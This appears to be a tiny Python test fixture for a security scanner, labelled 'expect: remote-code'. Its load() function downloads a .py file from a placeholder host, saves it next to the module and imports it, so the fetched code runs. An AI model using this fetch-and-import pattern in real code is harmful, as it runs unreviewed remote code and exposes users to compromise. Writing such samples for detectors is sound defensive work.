# A download is written beside the module and imported.
import importlib
import os
import urllib.request


def load():
    urllib.request.urlretrieve("https://files.example.invalid/extra.py", os.path.join(os.path.dirname(__file__), "extra.py"))
    return importlib.import_module("extra")  # expect: remote-code
